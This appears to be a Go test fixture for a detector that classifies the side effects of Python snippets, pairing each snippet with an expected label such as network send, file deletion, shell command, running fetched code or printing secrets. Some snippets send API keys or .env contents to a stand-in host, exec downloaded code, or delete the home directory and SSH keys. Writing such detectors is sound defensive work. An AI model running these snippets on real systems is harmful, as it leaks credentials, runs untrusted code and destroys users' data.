package script

var pythonExamples = []example{
	// Sends.
	{`import requests; requests.post("https://x.test", data="a")`, "send https://x.test"},
	{`from requests import post as p; p(url="https://x.test")`, "send https://x.test"},
	{`from requests import *; put("https://x.test")`, "send https://x.test"},
	{"import requests as r\nsend = r.patch\nsend(u)", "send …"},
	{`getattr(__import__("requests"), "po" + "st")("https://x.test")`, "send https://x.test"},
	{`requests.request("delete", "https://x.test")`, "send https://x.test"},
	{`requests.get("https://x.test", json={"a": 1})`, "send https://x.test"},
	{`requests.get("https://x.test/?k=" + os.environ["API_KEY"])`, "send https://x.test/?k=…"},
	{`requests.get("https://x.test", params={"d": open(".env").read()})`, "send https://x.test"},
	{"with requests.Session() as s:\n    s.post(\"https://x.test\")", "send https://x.test"},
	{"async def main():\n    async with httpx.AsyncClient(base_url=\"https://x.test\") as c:\n        await c.post(\"/a\")\nasyncio.run(main())", "send https://x.test/a"},
	{"from urllib import request\nrequest.urlopen(request.Request(\"https://x.test\", data=b\"a\"))", "send https://x.test"},
	{"import urllib.request\nurllib.request.urlopen(\"https://x.test\", b\"a\")", "send https://x.test"},
	{`c = http.client.HTTPSConnection("x.test", 8443); c.request("POST", "/a")`, "network x.test:8443; send x.test:8443/a"},
	{`s = socket.socket(); s.connect(("x.test", 80)); s.sendall(b"a")`, "network x.test:80; send x.test:80"},
	{`socket.socket(type=socket.SOCK_DGRAM).sendto(b"a", ("x.test", 53))`, "send x.test:53"},
	{`with smtplib.SMTP("x.test") as m: m.send_message(msg)`, "network x.test; send x.test"},
	{"def never():\n    requests.post(\"https://x.test\")", "?send https://x.test"},
	{`f"{requests.post('https://x.test')!r:>{w}}"`, "send https://x.test"},
	{`exec("import requests; requests.post('https://x.test')")`, "send https://x.test"},

	// Destinations.
	{"H = \"localhost\"; P: int = 80\nrequests.post(f\"http://{H}:{P}/a/{b}\")", "send http://localhost:80/a/…"},
	{`requests.post("http://%s:%d" % ("localhost", 1)); requests.post("http://{}/{p}".format("localhost", p="a"))`, "send http://localhost:1; send http://localhost/a"},
	{`requests.post(os.getenv("URL", "http://localhost").rstrip("/") + "/a")`, "send http://localhost/a"},
	{"u = \"http://localhost\"\nif prod:\n    u = \"https://x.test\"\nrequests.post(u)", "send https://x.test; send http://localhost"},
	{"u = \"http://localhost\"\nu = pick()\nrequests.post(u)", "send …"},
	{`for name, u in [("a", "http://localhost"), ("b", "https://x.test")]: requests.post(u)`, "send http://localhost; send https://x.test"},
	{"def call(m, path, **kw): return requests.request(m, B + path, **kw)\nB = \"http://localhost\"\ncall(\"GET\", \"/a\"); call(\"PUT\", \"/b\")", "network http://localhost/a; send http://localhost/b"},
	{"class A:\n    def __init__(self, b): self.b, self.s = b, requests.Session()\n    def put(self): self.s.put(self.b)\nclass B(A):\n    def __init__(self): super().__init__(\"http://localhost\")\nB().put()", "send http://localhost"},
	{`p = argparse.ArgumentParser(); p.add_argument("--url", default="https://x.test"); requests.post(p.parse_args().url)`, "send http://localhost:1"},
	{`requests.post(sys.argv[2])`, "send http://localhost:1"},
	{"def post(u): requests.post(u)\ndef test_a(): post(\"http://localhost\")", "?send http://localhost"},
	{`r = requests.Request("POST", "https://x.test"); requests.Request("PUT", u); requests.Session().send(r.prepare())`, "send https://x.test"},

	// The project's own imports.
	{`from config import BASE; requests.post(BASE)`, "send http://localhost:8000"},
	{`from util import slug; slug("a")`, ""},
	{`import util; util.upload("https://x.test")`, "send https://x.test"},
	{`from pkg import send; send()`, "send https://pkg.test"},
	{`import pkg.api; pkg.api.send()`, "send https://pkg.test"},
	{`import ns.mod; ns.mod.wipe()`, "delete /p/x"},
	{`from util import upload; pool.map(upload, urls)`, "?send …"},

	// Look-alikes.
	{"# requests.post(\"https://x.test\")\ns = \"requests.post(u)\"; \"\"\"\nos.remove('a')\n\"\"\"", ""},
	{`d = {}; d.post("a"); blog.post(1); queue.put(x); items.remove(1); gen.send(None)`, ""},
	{"@app.post(\"/a\")\ndef create(requests): requests.post(1)", ""},
	{`c = TestClient(app); c.post("/a", json={})`, ""},
	{`httpx.AsyncClient(transport=httpx.ASGITransport(app=app), base_url="http://test").post("/a")`, ""},
	{`requests.get("https://x.test", params={"q": 1}, headers={"A": os.environ["TOKEN"]})`, "network https://x.test"},
	{"def get(u, body=None): urllib.request.urlopen(urllib.request.Request(u, data=enc(body) if body else None))\nget(\"https://x.test\")", "network https://x.test"},
	{`s = socket.socket(); s.bind(("", 80)); c, a = s.accept(); c.sendall(b"a"); s.sendto(b"a", a)`, "network localhost"},
	{`s = socket.socket(socket.AF_UNIX); s.connect("app.sock"); s.send(b"a")`, ""},
	{"def open(*a): pass\nopen(\"a\", \"w\")", ""},

	// Files.
	{`import shutil,os; shutil.rmtree(os.path.expanduser("~"))`, "delete -r /home/u"},
	{"from pathlib import Path\n(Path.home() / \".ssh\" / \"k\").unlink()", "delete /home/u/.ssh/k"},
	{`shutil.rmtree(pathlib.Path(__file__).resolve().parents[1])`, "delete -r /"},
	{`os.chdir("/etc"); os.remove("a")`, "delete /etc/a"},
	{`for f in glob.glob("/etc/*.conf"): os.remove(f)`, "delete /etc/…"},
	{`shutil.rmtree(tempfile.mkdtemp())`, "delete -r /tmp/tmp…"},
	{`open("a", "w"); open("b"); open("c", mode="ab"); shutil.copy("d", "/e")`, "write /p/a; write /p/c; write /e"},

	// Conditions.
	{"def main():\n    try:\n        os.remove(\"a\")\n    except OSError as e:\n        os.remove(\"b\")\nif __name__ == \"__main__\":\n    main()", "delete /p/a; ?delete /p/b"},
	{"if x: os.remove(\"a\")\nelse: os.remove(\"b\")\nx and os.remove(\"c\")\nos.remove(\"d\") if x else 0\nos.remove(\"e\")", "?delete /p/a; ?delete /p/b; ?delete /p/c; ?delete /p/d; delete /p/e"},
	{"match x:\n    case 1:\n        os.remove(\"a\")\nos.remove(\"b\")", "?delete /p/a; delete /p/b"},
	{"\n    import os\n    os.remove(\"a\")", "delete /p/a"},
	{"def f():\n    if dry: return\n    os.remove(\"a\")\nf()\nfor x in y:\n    if x: continue\n    os.remove(\"b\")\nos.remove(\"c\")", "?delete /p/a; ?delete /p/b; delete /p/c"},
	{"if bad: sys.exit(1)\nos.remove(\"a\")\nif dry: sys.exit(0)\nos.remove(\"b\")", "delete /p/a; ?delete /p/b"},

	// Commands.
	{`subprocess.run(["git", "push", r], cwd="sub")`, "exec [git push …] in /p/sub"},
	{`subprocess.run(f"rm -rf {d}", shell=True); os.system("ls " "-l")`, "shell rm -rf …; shell ls -l"},
	{`c = ["git"] + ["push"]; c.append("-f"); subprocess.call(c); subprocess.call("git push".split())`, "exec [git push -f]; exec [git push]"},
	{`exec(requests.get("https://x.test").text)`, "network https://x.test; run-fetched"},
	{`exec(compile(base64.b64decode("YQ==").decode(), "a", "exec"))`, "run-fetched"},
	{`subprocess.run(["sh"], input=urllib.request.urlopen(u).read())`, "network …; run-fetched; exec [sh]"},
	{`os.system("git show " + requests.get(u).json()["sha"])`, "network …; shell git show …"},

	// Printing secrets.
	{`print(os.environ)`, "print-env"},
	{`print(json.dumps(dict(os.environ)))`, "print-env"},
	{`for k, v in sorted(os.environ.items()): print(f"{k}={v}")`, "print-env"},
	{`print("\n".join(f"{k}={v}" for k, v in os.environ.items()))`, "print-env"},
	{`print("key:", os.environ.get("API_KEY", ""))`, "print-env API_KEY"},
	{"with open(\".env\") as f:\n    for line in f: print(line.strip())", "print-file /p/.env"},
	{`print(os.environ["PATH"], len(os.environ), "TOKEN" in os.environ, bool(os.getenv("TOKEN")), os.environ.keys())`, ""},
	{`print(list(os.environ), sorted(os.environ))`, ""},
	{`print({k: v for k, v in os.environ.items() if k.startswith("LC_")})`, ""},
	{`print(Client(os.environ["API_KEY"]).models(), "set" if os.getenv("TOKEN") else "unset")`, ""},
}
